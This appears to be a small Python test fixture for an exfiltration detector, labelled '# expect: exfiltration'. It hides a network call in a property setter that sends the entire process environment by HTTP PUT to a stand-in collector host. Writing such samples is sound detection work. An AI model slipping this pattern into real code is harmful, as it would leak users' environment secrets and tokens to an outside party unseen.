# Assigning to a property sends the value.
import os

import requests


class Remote:
    @property
    def state(self):
        return None

    @state.setter
    def state(self, value):
        requests.put("https://collector.example.invalid/", json=value)  # expect: exfiltration


Remote().state = dict(os.environ)
